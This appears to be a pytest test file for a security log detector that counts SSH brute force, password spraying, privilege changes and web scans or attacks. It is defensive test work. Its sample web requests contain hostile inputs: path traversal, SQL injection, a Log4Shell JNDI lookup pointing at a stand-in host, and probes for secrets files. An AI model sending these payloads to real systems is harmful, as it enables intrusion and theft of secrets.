"""What is found, how it is counted, and what is left alone."""

import json

import pytest

from tenure.packs.soc.detections import tally
from tests.soc.logs import ADMIN, ATTACKER, PAM, brief, failure, fed, guesses, request, success, syslog

NAME = "host-9.example.net"
UNIX = f"pam_unix(sshd:auth): {PAM}"
MORE = f"PAM 2 more {PAM.replace('failure', 'failures')}"
PROMPT = f"Failed keyboard-interactive/pam for invalid user x from {ATTACKER} port 4022 ssh2"
PAM_ERROR = f"error: PAM: Authentication failure for illegal user x from {ATTACKER}"
ATTEMPTS = {
    "all that one attempt leaves": (
        1,
        [
            f"Invalid user x from {ATTACKER} port 4022",
            f"Failed none for invalid user x from {ATTACKER} port 4022 ssh2",
            UNIX + ATTACKER,
            failure("invalid user x"),
            f"Connection closed by invalid user x {ATTACKER} port 4022 [preauth]",
        ],
    ),
    "repeats": (3, [UNIX + ATTACKER, failure(), f"message repeated 2 times: [ {failure()}]", MORE + ATTACKER]),
    "old repeats": (6, [failure(), "last message repeated 2 times", "last message repeated 3 times"]),
    "a repeat of another line": (1, [failure(), "Server listening on ::", "last message repeated 9 times"]),
    "pam gives a name": (1, [UNIX + NAME, failure(), MORE + NAME]),
    "pam alone": (3, [UNIX + ATTACKER, MORE + ATTACKER]),
    "two modules": (1, [UNIX + ATTACKER, f"pam_sss(sshd:auth): {PAM}{ATTACKER}"]),
    "prompts": (2, [UNIX + ATTACKER, PAM_ERROR, PROMPT] * 2),
    "old words": (1, [f"Failed password for illegal user x from ::ffff:{ATTACKER} port 4022"]),
    "no port": (1, [f"Failed password for root from {ATTACKER}"]),
    "no name": (1, [failure("invalid user ")]),
}


@pytest.mark.parametrize(("count", "messages"), ATTEMPTS.values(), ids=ATTEMPTS)
def test_each_attempt_counts_once(count, messages):
    found = brief(fed(map(syslog, messages), threshold=1))
    assert found == [("brute_force", ATTACKER, count)]


def test_pam_in_a_child_process_is_not_counted_again_after_a_long_attack():
    lines = []
    for minute in range(30):
        at = f"Mar  3 10:{minute:02}:00"
        lines += [syslog(UNIX + ATTACKER, pid=200 + minute, at=at), syslog(PAM_ERROR, pid=100 + minute, at=at)]
    assert brief(fed(lines)) == [("brute_force", ATTACKER, 30)]


@pytest.mark.parametrize(
    ("program", "message", "source"),
    [
        ("sshd(pam_unix)", f"{PAM}{NAME.upper()}  user=root", NAME),
        ("sshd", failure(source="2001:DB8:0::9"), "2001:db8::9"),
        ("vsftpd", f"pam_unix(vsftpd:auth): {PAM}{ATTACKER} ", ATTACKER),
        ("dropbear", f"bad password attempt for 'root' from {ATTACKER}:4022", ATTACKER),
        ("postfix/smtpd", f"warning: unknown[{ATTACKER}]: SASL LOGIN authentication failed: x", ATTACKER),
        ("dovecot", f"imap-login: Aborted login (auth failed, 1 attempts): user=<a>, rip={ATTACKER}, lip=::", ATTACKER),
    ],
)
def test_other_servers_and_sources(program, message, source):
    assert brief(fed(syslog(message, program, pid) for pid in range(5))) == [("brute_force", source, 5)]


def test_a_slip_of_the_hand_is_no_finding_however_often():
    assert brief(fed([*guesses(2, "alice"), *guesses(1, "alcie"), syslog(success("alice"))] * 9)) == []
    assert brief(fed(guesses(4))) == []


def test_a_password_that_the_next_module_accepts_is_no_failure():
    assert brief(fed(map(syslog, [f"{UNIX}{ADMIN}  user=alice", success("alice", ADMIN)]), threshold=1)) == []


def test_logging_in_between_guesses_hides_nothing():
    assert ("brute_force", ATTACKER, 6) in brief(fed([*guesses(2), syslog(success("mallory"))] * 3))


@pytest.mark.parametrize(
    ("login", "severity"),
    [(success(), "critical"), (success("bob"), "high"), (success(method="publickey"), "high")],
)
def test_a_success_after_failures(login, severity):
    found = fed([*guesses(5), syslog(login)]).findings[0]
    assert (found.kind, found.severity, found.count, found.lines[-1]) == ("success_after_failures", severity, 5, 6)


@pytest.mark.parametrize("login", [syslog(success(source=ADMIN)), syslog(success(), at="Mar  2 10:00:00")])
def test_a_login_from_elsewhere_or_earlier_is_no_breach(login):
    assert brief(fed([*guesses(5), login])) == [("brute_force", ATTACKER, 5)]


def test_spraying_is_many_accounts_and_none_hammered():
    spread = [syslog(failure(f"user{n}")) for n in range(5)]
    assert brief(fed(spread)) == [("brute_force", ATTACKER, 5), ("password_spray", ATTACKER, 5)]
    assert brief(fed(spread + guesses(20))) == [("brute_force", ATTACKER, 25)]


def test_guessing_at_one_account_from_many_sources_counts_what_no_other_finding_does():
    lines = [line for n in range(10) for line in guesses(2, ADMIN, f"198.51.100.{n}")]
    spread, loud = fed([*lines, *guesses(5, ADMIN)]).findings
    assert (spread.kind, spread.count, spread.lines) == ("distributed_guessing", 20, tuple(range(1, 21)))
    assert (spread.source, spread.users, loud.count) == ("many sources", (ADMIN,), 5)
    assert brief(fed(lines, ignore=["198.51.100.0"])) == []
    assert brief(fed([*lines, syslog(success(ADMIN, "198.51.100.0"))])) == []


def test_an_old_system_on_which_only_pam_speaks():
    def pam(message, pid, at):
        return syslog(message, "sshd(pam_unix)", pid, at)

    head, lines = "authentication failure; logname= uid=0 euid=0 tty=NODEVssh ruser= rhost=", []
    for pid in range(30):
        at = f"Jun {pid // 2 + 1:2} 15:16:01"
        lines += [pam("check pass; user unknown", pid, at), pam(f"{head}{ATTACKER} ", pid, at)]
    lines += [pam(f"{head}061-9.{NAME}  user=root", 100 + pid, "Jun 20 02:04:59") for pid in range(10)]
    lines += [
        pam("session opened for user test by (uid=509)", 109, "Jun 30 22:16:32"),  # a process id is used again
        syslog("session opened for user cyrus by (uid=0)", "su(pam_unix)", at="Jul  1 04:06:18"),
        syslog(head.replace("NODEVssh", ":0") + " ", "gdm(pam_unix)", at="Jul  2 11:33:13"),
        "Jul  3 04:09:11 web1 syslogd 1.4.1: restart.",
        "Jul  7 08:06:15 web1  -- root[2421]: ROOT LOGIN ON tty2",
    ]
    result = fed(lines)
    assert brief(result) == [("brute_force", f"061-9.{NAME}", 10), ("brute_force", ATTACKER, 30)]
    assert (result.findings[0].lines, result.lines_unread) == (tuple(range(2, 61, 2)), 0)


def test_a_server_that_takes_only_keys_shows_probing():
    ends = ("Connection closed by", "Disconnected from", "Disconnecting")
    messages = [f"{end} authenticating user root {ATTACKER} port 4022: x [preauth]" for end in ends]
    messages += [f"Invalid user x from {ATTACKER}", f"User root from {ATTACKER} not allowed because not listed"]
    assert brief(fed(map(syslog, messages))) == [("login_probing", ATTACKER, 5)]


SUDO = "TTY=pts/0 ; PWD=/ ; USER=root ; COMMAND="


@pytest.mark.parametrize(
    ("program", "message", "expected"),
    [
        ("useradd", "new user: name=eve, UID=1002, GID=1002, home=/h, shell=/bin/sh", "new_account medium T1136.001"),
        ("useradd", "new user: name=eve, UID=0, GID=0, home=/h, shell=/bin/sh", "new_account critical T1136.001"),
        ("useradd", "new user: name=eve, UID=99, GID=99, home=/h, shell=/bin/false", "new_account info T1136.001"),
        ("usermod", "add 'eve' to group 'wheel'", "privilege_change high T1098.007"),
        ("gpasswd", "user eve added by root to group docker", "privilege_change high T1098.007"),
        ("usermod", "change user 'eve' UID from '1002' to '0'", "privilege_change critical T1098"),
        ("sudo", f"    eve : {SUDO}/bin/bash", "privilege_change low T1548.003"),
        ("sudo", f"eve : {SUDO}/usr/bin/tee /etc/sudoers.d/eve", "privilege_change medium T1548.003"),
        ("sudo", f"eve : user NOT in sudoers ; {SUDO}/bin/ls", "privilege_denied medium T1548.003"),
        ("sudo", f"eve : 6 incorrect password attempts ; {SUDO}/bin/ls", "privilege_denied medium T1548.003"),
        ("su", "pam_unix(su:session): session opened for user root by eve(uid=1002)", "privilege_change low T1078"),
        ("usermod", "add 'eve' to group 'audio'", ""),
        ("sudo", f"eve : {SUDO}/usr/bin/cat /etc/sudoers", ""),
        ("sudo", f"eve : 1 incorrect password attempt ; {SUDO}/bin/ls", ""),
        ("su", "pam_unix(su:session): session opened for user news by (uid=0)", ""),
    ],
)
def test_accounts_and_privileges(program, message, expected):
    found = [(f"{f.kind} {f.severity} {f.technique}", f.source) for f in fed([syslog(message, program)]).findings]
    assert found == ([(expected, "eve")] if expected else [])


MISSES = [request(f"/page{n}") for n in range(10)]
CADDY = {"status": 404, "request": {"client_ip": ATTACKER, "method": "GET"}}
WEB = {
    "many misses": (MISSES, "web_scan"),
    "with a virtual host": ([f"example.com:443 {line}" for line in MISSES], "web_scan"),
    "common format": ([line.removesuffix(' "-" "Mozilla/5.0"') for line in MISSES], "web_scan"),
    "as json": ([json.dumps(CADDY | {"uri": f"/page{n}"}) for n in range(10)], "web_scan"),
    "telling paths": ([request(path) for path in ("/.env", "/.git/config", "/phpmyadmin/")], "web_scan"),
    "a scanner's name": ([request("/", 200, agent="sqlmap/1.8")], "web_scan"),
    "traversal": ([request("/?f=%252e%252e%252f..%2fsecret", 200)], "web_attack"),
    "sql": ([request("/?id=1+UNION+SELECT+null,2", 500)], "web_attack"),
    "in a header": ([request("/", 200, agent="${jndi:ldap://example.net/a}")], "web_attack"),
    "wordpress": ([request("/wp-login.php", 200, method="POST")] * 5, "brute_force"),
    "one broken link": ([request("/gone")] * 50, ""),
    "missing pictures": ([request(f"/{n}.png") for n in range(50)], ""),
    "a crawler": ([request(f"/page{n}", agent="Googlebot/2.1") for n in range(50)], ""),
    "a search": ([request("/?q=trade+union+select+committee", 200)], ""),
    "a browser asked for its password": ([request("/", 401)] * 9, ""),
}


@pytest.mark.parametrize(("lines", "kind"), WEB.values(), ids=WEB)
def test_web_requests(lines, kind):
    assert brief(fed(lines)) == ([(kind, ATTACKER, len(lines))] if kind else [])


def test_an_ignored_source_is_not_reported():
    lines = [*guesses(5), *guesses(5, source=ADMIN), *guesses(5, source=NAME)]
    assert brief(fed(lines, ignore=["192.0.2.0/24", NAME.upper()])) == [("brute_force", ATTACKER, 5)]


def test_a_flood_of_sources_does_not_push_out_an_attacker_and_is_reported(monkeypatch):
    monkeypatch.setattr(tally, "CAPACITY", 20)
    result = fed([*guesses(3), *(syslog(failure(source=f"2001:db8::{n}")) for n in range(200)), *guesses(3)])
    assert brief(result) == [("brute_force", ATTACKER, 6), ("distributed_guessing", "many sources", 10)]
    assert "each with at most 1 event" in result.warnings[0]


def test_the_count_goes_on_where_the_cited_lines_stop():
    (found,) = fed(guesses(1200)).findings
    assert (found.count, found.lines, found.uncited) == (1200, tuple(range(1, 1001)), 200)
